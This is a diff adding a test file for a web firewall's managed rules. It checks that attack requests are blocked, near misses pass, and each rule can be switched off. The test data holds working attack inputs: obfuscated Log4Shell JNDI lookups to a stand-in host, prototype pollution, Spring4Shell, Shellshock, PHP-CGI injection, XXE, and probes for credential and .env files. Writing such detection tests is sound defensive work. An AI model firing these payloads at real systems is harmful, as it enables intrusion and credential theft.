@@ -1,0 +1,109 @@
+// biome-ignore-all lint/suspicious/noTemplateCurlyInString: these are the look-ups under test
+import { describe, expect, test } from "vitest";
+import { MANAGED_RULES } from "../../../worker/firewall/managed-rules.ts";
+import { edgeWith } from "../../support/edge.ts";
+import { captureLogs } from "../../support/logs.ts";
+
+const get = (path, headers) => [path, { headers }];
+const post = (type, body) => ["/", { method: "POST", headers: { "content-type": type }, body }];
+const form = (body) => post("application/x-www-form-urlencoded", body);
+const json = (body) => post("application/json", body);
+
+const CASES = {
+  "managed-env-file": {
+    fires: [get("/.env"), get("/app/%2eENV.production"), get("/app%2f.env")],
+    misses: [get("/docs/.envoy"), get("/repo/.env.example"), get("/config.env"), get("/?file=.env")],
+  },
+  "managed-version-control": {
+    fires: [get("/.git/config"), get("/site/.svn/entries"), get("/.git")],
+    misses: [get("/project.git/info/refs"), get("/repo/.github/ci.yml"), get("/repo/.gitignore")],
+  },
+  "managed-credential-file": {
+    fires: [get("/.aws/credentials"), get("/home/.ssh/id_rsa"), get("/.htpasswd")],
+    misses: [get("/docs/aws/credentials"), get("/guides/htpasswd"), get("/.well-known/security.txt")],
+  },
+  "managed-source-backup": {
+    fires: [get("/wp-config.php.bak"), get("/index.php~")],
+    misses: [get("/backup.php"), get("/photo.old")],
+  },
+  "managed-database-dump": {
+    fires: [get("/backup.sql"), get("/db.sql.gz")],
+    misses: [get("/samples/db.sql"), get("/learn.sql")],
+  },
+  "managed-control-in-path": {
+    fires: [get("/a.php%00.png"), get("/a%0d%0aSet-Cookie:x")],
+    misses: [get("/100%25"), get("/?text=a%0D%0Ab")],
+  },
+  "managed-jndi-lookup": {
+    fires: [
+      get("/?x=%24%7Bjndi%3Aldap%3A%2F%2Fa.example%2Fb%7D"),
+      get("/", { "x-api-version": "${JNDI:dns://a.example}" }),
+      get("/", { "user-agent": "${${lower:j}ndi:ldap://a.example}" }),
+      json('{"name":"${j${::-n}di:rmi://a.example}"}'),
+      form("name=%24%7B%24%7Benv%3Ax%3A-j%7Dndi%3Aldap%3A%2F%2Fa.example%7D"),
+    ],
+    misses: [get("/?q=what+is+jndi:"), json('{"script":"echo ${HOME:-${PWD}} ${a${b}} ${index}"}')],
+  },
+  "managed-prototype-pollution": {
+    fires: [
+      get("/?__proto__%5Badmin%5D=1"),
+      form("a[constructor][prototype][b]=1"),
+      json('{"a":{"__proto__" : {"admin":true}}}'),
+      json('{"constructor":{"prototype":{}}}'),
+    ],
+    misses: [
+      get("/?q=__proto__"),
+      json('{"text":"what does {\\"__proto__\\": 1} do? a.__proto__ = b"}'),
+      json('{"constructor":"Ferrari"}'),
+    ],
+  },
+  "managed-class-loader": {
+    fires: [form("class.module.classLoader.resources.context=x")],
+    misses: [get("/?q=class.module.classLoader.resources"), form("class.name=7b")],
+  },
+  "managed-shellshock": {
+    fires: [get("/", { "x-any": "() { :; }; true" })],
+    misses: [get("/", { "x-any": "function () { return 1 }" })],
+  },
+  "managed-php-cgi-option": {
+    fires: [get("/?-d+allow_url_include%3Don"), get("/?%ADd+auto_prepend_file%3Dx")],
+    misses: [get("/?q=php+-d+allow_url_include")],
+  },
+  "managed-xml-external-entity": {
+    fires: [
+      post("application/xml", '<?xml version="1.0"?><!DOCTYPE a [<!ENTITY x SYSTEM "notes.txt">]><a>&x;</a>'),
+    ],
+    misses: [
+      post("application/xml", '<!DOCTYPE a SYSTEM "a.dtd" [<!ENTITY copy "(c)">]><a/>'),
+      json('{"text":"avoid <!ENTITY x SYSTEM y>"}'),
+    ],
+  },
+};
+
+const statuses = (waf, requests) => {
+  const edge = edgeWith({ waf: { action: "off", ...waf } });
+  return Promise.all(requests.map((request) => edge.status(...request)));
+};
+
+describe.each(MANAGED_RULES.map(({ id }) => id))("%s", (id) => {
+  const { fires, misses } = CASES[id];
+
+  test("fires", async () => {
+    const logs = captureLogs();
+    expect(await statuses({}, fires)).toEqual(fires.map(() => 403));
+    expect(logs().map((line) => line.rule)).toEqual(fires.map(() => id));
+  });
+
+  test("lets near misses through", async () =>
+    expect(await statuses({}, misses)).toEqual(misses.map(() => 200)));
+
+  test("can be switched off alone", async () => {
+    const probes = Object.values(CASES).map((cases) => cases.fires[0]);
+    expect(await statuses({ disabled_rules: [id] }, probes)).toEqual(
+      Object.keys(CASES).map((other) => (other === id ? 200 : 403)),
+    );
+  });
+});
+
+test("all can be switched off", async () =>
+  expect(await statuses({ managed: false }, [get("/.env")])).toEqual([200]));
